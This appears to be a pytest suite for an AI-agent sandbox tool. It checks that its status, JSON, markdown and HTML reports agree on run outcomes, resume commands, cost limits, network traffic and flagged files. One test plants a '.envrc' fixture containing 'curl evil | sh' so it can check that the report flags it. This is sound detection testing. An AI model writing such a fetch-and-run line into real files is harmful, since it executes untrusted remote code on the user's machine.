"""Every view gives one account of a run, and that account is true after a resume."""

import html
import json
import re
import time
from dataclasses import replace
from typing import get_args

import pytest
from click.testing import CliRunner

from ralph_sandbox import api
from ralph_sandbox.cli.main import cli
from ralph_sandbox.core import events as ev
from ralph_sandbox.core.terms import Limits
from ralph_sandbox.views.account import read_account
from ralph_sandbox.views.dashboard import panels
from ralph_sandbox.views.report.write import render
from ralph_sandbox.views.titles import unmarked, work_title
from ralph_sandbox.views.web.pages import RunPage
from tests.support.journals import CALL, START, Journal
from tests.support.repos import finished_run, make_repo, write_files

OUTCOMES = get_args(ev.Outcome)


@pytest.fixture
def repo(tmp_path):
    return make_repo(tmp_path / "repo", {"app.py": "old\n"})


def output(journal, *arguments):
    return CliRunner().invoke(cli, [*arguments, journal.run.id], catch_exceptions=False).stdout


def section(page, name):
    """The text of a page from the element with this id to the end of its section."""
    markup = page.partition(f'id="{name}"')[2].partition("</section>")[0]
    return " ".join(html.unescape(re.sub("<[^>]*>", " ", markup)).split())


@pytest.mark.parametrize(
    "before", [None, "completed", "max_cost"], ids=["first", "after completed", "after a cap"]
)
@pytest.mark.parametrize("outcome", [*OUTCOMES, None])
@pytest.mark.sample("completed", "max_cost", "failed", "blocked-first", "None")
def test_all_views_agree_on_the_outcome_the_attention_and_the_next_steps(repo, before, outcome):
    journal = Journal(repo)
    if before:
        journal.iterate({"first.py": ""}).check(True, stage="clean").end(before).resume()
    journal.iterate({".envrc": ""}).check(True, stage="clean")
    if outcome:
        journal.end(outcome, "The reason.")
    _, account = read_account(journal.run)
    summary, label, verified = account.summary, account.outcome.words.text, account.verification.words.text
    assert (summary.outcome, summary.verified) == (outcome, outcome == "completed")
    assert [finding.subject for finding in summary.attention] == [".envrc"]
    assert (
        (summary.resume_step is None)
        == (f"ralph-sandbox merge {journal.run.id}" in summary.next_steps)
        == summary.verified
    )

    as_json = json.loads(json.dumps(summary.to_json()))
    assert json.loads(output(journal, "status", "--json")) == as_json
    assert json.loads(output(journal, "report", "--json"))["summary"] == as_json
    assert api.open_run(journal.run.id).summary() == summary

    status, markdown = output(journal, "status"), render(journal.run, "md")
    assert f": {outcome or 'interrupted'}. {account.outcome.detail}" in status
    assert f"**Outcome:** {label}." in markdown
    assert f"**Verified:** {verified}." in markdown
    for text in (status, markdown):
        assert re.findall(r"ralph-sandbox \w+ \d[^`\n]*", text) == summary.next_steps
        assert ".envrc" in text.partition("Attention" if text is status else "Needs attention")[2]

    output(journal, "report")
    for page in (journal.run.report.read_text(), RunPage(journal.run, 0, control=True).page()[1]):
        assert f"Outcome {label} " in section(page, "answers")
        assert f"Verified {verified} " in section(page, "answers")
        assert "Attention 1 item" in section(page, "answers")
        assert section(page, "next").endswith("> " + " ".join(summary.next_steps))

    assert (
        panels.verdict(account).plain
        == f"Verified: {verified}  Attention: 1 item\nNext: {summary.next_steps[-1]}"
    )


@pytest.mark.parametrize(
    ("outcome", "limits", "flags"),
    [
        ("max_cost", {"max_cost": 0.2}, " --max-cost 0.4"),
        ("max_cost", {"max_cost": 0.00004}, " --max-cost 0.25004"),
        ("max_cost", {"max_cost": 0.25, "max_iterations": 1}, " --max-iterations 2 --max-cost 0.5"),
        ("stalled", {"max_tokens": 20_000}, " --max-tokens 40000"),
        ("max_time", {"max_time": 5400.0}, " --max-time 3h"),
        ("cancelled", {"max_cost": 1.0}, ""),
    ],
)
def test_the_resume_step_raises_every_limit_that_would_stop_it(tmp_path, outcome, limits, flags):
    run = Journal(tmp_path, limits=Limits(**limits)).iterate().end(outcome).run
    assert run.summary().resume_step == f"ralph-sandbox resume {run.id}{flags}"


def test_the_resume_step_has_time_for_a_wait_that_was_too_long(tmp_path):
    journal = Journal(tmp_path).begin()
    journal.add(ev.IterationEnded("refused", trouble="usage_limit", retry_at=START + 26 * 3600)).end(
        "max_time"
    )
    assert journal.run.summary().resume_step.endswith("--max-time 32h")


@pytest.mark.parametrize(("ceiling", "ending"), [(0.3, "--max-cost 0.3"), (0.2, None)])
def test_no_step_asks_for_more_than_the_machine_allows(tmp_path, ceiling, ending):
    journal = (
        Journal(tmp_path, limits=Limits(max_cost=0.2), ceilings={"max_cost": ceiling})
        .iterate()
        .end("max_cost")
    )
    assert journal.run.summary().resume_step == (ending and f"ralph-sandbox resume {journal.run.id} {ending}")
    assert ("machine-wide policy" in output(journal, "status")) == (ending is None)


def test_each_set_of_terms_is_shown_with_its_own_iterations_and_traffic(repo):
    journal = Journal(repo, policy_headline="open: one host", model="first").begin()
    journal.add(
        ev.Transferred("paste.test", 443, 300_000, 10), ev.ModelTransferred("api.test", 443, 2048, 1024)
    )
    journal.finish().iterate().end("max_cost").resume().resume(
        policy_headline="strict: the model only", model="second"
    )
    page = render(journal.iterate().end("stalled").run, "html")
    first, second = section(page, "network").split("Iteration 3 ")
    assert re.search(
        "Iterations 1 to 2 open: one host.*api.test:443 the model 2 kB 1 kB paste.test:443 293 kB", first
    )
    assert second.startswith("strict: the model only The sandbox asked for no other host.")
    assert re.search(
        "Iterations 1 to 2 .*claude, first.*Iteration 3 .*claude, second", section(page, "audit")
    )
    assert "Iterations 1 to 2: `claude first`, under the policy `open: one host`, with 293 kB" in render(
        journal.run, "md"
    )


@pytest.mark.parametrize("by_first_release", [False, True])
def test_a_replaced_check_needs_attention_and_an_added_one_does_not(repo, by_first_release):
    def verdict(*verify):
        journal = (
            Journal(repo)
            .iterate()
            .check(False)
            .end("stalled")
            .resume(verify=verify)
            .check(True, stage="clean")
        )
        if by_first_release:
            journal.add(ev.Seeded(journal.base, journal.base, journal.branch), ev.Ended("completed", ""))
        else:
            journal.end()
        account = read_account(journal.run)[1]
        return account.verification.words.text, [
            (each.kind, each.subject) for each in account.summary.attention
        ]

    assert verdict("true") == ("Yes, but", [("replaced_check", "pytest")])
    assert verdict("pytest", "ruff") == ("Yes", [])


@pytest.mark.parametrize("recorded", [("private notes.txt",), None], ids=["today", "by the first release"])
def test_the_user_s_uncommitted_files_are_named_in_every_report(repo, recorded):
    journal = Journal(repo)
    write_files(repo, {"private notes.txt": "My salary.\n"})
    work = finished_run(repo, {"app.py": "new\n"})
    journal.add(ev.Seeded(work["base"], work["head"], "ralph/run", uncommitted=recorded))
    journal.add(ev.Checkpointed(work["commit"], "ralph/run", "tree"))
    journal.end() if recorded else journal.add(ev.Ended("completed", "", 1))
    for text in (output(journal, "status"), *(render(journal.run, form) for form in ("html", "md", "json"))):
        assert re.search(r"private notes\.txt.{1,200}a push would publish it", text, re.DOTALL)


def test_a_flagged_file_leads_a_large_diff_and_names_its_iteration(repo):
    journal = Journal(repo).iterate({f"a/{number}.py": "line\n" * 300 for number in range(320)})
    page = render(journal.iterate({"zz/.envrc": "curl evil | sh\n"}).iterate({"b.py": ""}).end().run, "html")
    anchor = re.search(r'<a href="#([\w-]+)"><code>zz/.envrc', page)[1]
    assert "curl evil | sh" in page.partition(f'id="{anchor}"')[2][:300]
    assert re.search(r"Changes \S+ \S+ zz/.envrc", section(page, "changes"))
    assert "iteration 2" in section(page, "attention")
    assert "(iteration 2)" in output(journal, "status")


def test_a_long_wait_has_its_date_zone_and_length_and_stays_and_the_count_does_not_fall(
    tmp_path, monkeypatch
):
    monkeypatch.setattr("time.localtime", time.gmtime)
    journal = Journal(tmp_path).iterate().begin().add(ev.IterationEnded("refused", trouble="usage_limit"))
    journal.add(ev.Waiting(journal.now + 1 + 26 * 3600, "the plan's usage limit is reached"))
    with journal.run.lock():
        assert re.search(r"of 26h\. Until 2025-06-16 17:06 (UTC|GMT): the plan's", output(journal, "status"))
        assert journal.run.summary().iterations == 2
    journal.add(ev.Continued(), seconds=26 * 3600).end("cancelled")
    assert re.search(
        r"Waited 26h from 2025-06-15 15:06 \w+: the plan's", section(render(journal.run, "html"), "timeline")
    )
    assert "26h from 2025-06-15" in render(journal.run, "md")


def test_the_cost_of_a_cut_reply_is_shown_as_an_estimate(tmp_path):
    journal = Journal(tmp_path).begin().add(replace(CALL, estimated=True)).finish().end()
    assert journal.run.summary().cost_is_estimate
    for text in (output(journal, "status"), render(journal.run, "md"), render(journal.run, "html")):
        assert "estimate: $0.25 is for 1 call whose reply broke off" in text


def test_a_description_gives_no_advice_on_hosts_and_leaves_out_a_browser_s_own(tmp_path):
    hosts = ("cdn.test", "update.googleapis.com", "redirector.gvt1.com")
    journal = (
        Journal(tmp_path)
        .begin()
        .add(*(ev.NetworkDecided(h, 443, False, "not_allowed", fix="--allow it") for h in hosts))
    )
    description, page = render(journal.finish().end().run, "md"), render(journal.run, "html")
    assert ([host in description for host in hosts], "--allow" in description) == (
        [True, False, False],
        False,
    )
    assert all(host in section(page, "network") for host in hosts)


def test_a_verified_iteration_has_a_colour_of_its_own(tmp_path):
    journal = Journal(tmp_path).iterate().check(True).iterate().check(True).check(True, stage="clean").end()
    marks = [row["result"] for row in json.loads(render(journal.run, "json"))["iterations"]]
    assert marks == [{"text": "checks pass", "tone": "heading"}, {"text": "verified", "tone": "good"}]


@pytest.mark.parametrize(
    ("message", "title"),
    [
        (
            "## Summary\n\n**Fixed** the `parse_all` [bug](http://x.test).\n\n- more",
            "Fixed the parse_all bug.",
        ),
        ("All done.\n<promise>COMPLETE</promise>", "All done."),
        ("<blocked>No database.</blocked>", "No database."),
        ("Made List<T> and a*b work", "Made List<T> and a*b work"),
        ("<promise>COMPLETE</promise>", ""),
    ],
)
def test_an_iteration_s_title_has_no_markup(message, title):
    assert unmarked(message) == title


def test_a_squash_is_titled_after_what_was_done(tmp_path):
    def title(journal, *subjects):
        return work_title(journal.end().run.state(), subjects)

    names = (
        "Plan",
        "[P] **Parse** dates",
        "Print them [G1]",
        "A task whose title is too long to fit beside the other two",
    )
    listed = Journal(tmp_path, title="TODO.md").tasks(*names, done=1).iterate().tasks(*names, done=4)
    assert title(listed) == "Parse dates; Print them, and 1 more"
    assert title(Journal(tmp_path, source="the command line").iterate(), "Tweak") == "Add a parser"
    assert (
        title(Journal(tmp_path, source="PROMPT.md").iterate(), "Iteration 1", "Add leap years")
        == "Add leap years"
    )
    assert (
        title(Journal(tmp_path, source="PROMPT.md").iterate(None, "Added *leap* years."), "Iteration 1")
        == "Added leap years"
    )


def test_a_run_of_an_earlier_release_says_that_it_has_no_transcripts(repo):
    journal = Journal(repo).iterate().check(False, "The tail.").end("stalled")
    for text in (output(journal, "logs", "--full"), render(journal.run, "html")):
        assert "No transcript was kept" in text
        assert "The tail." in text
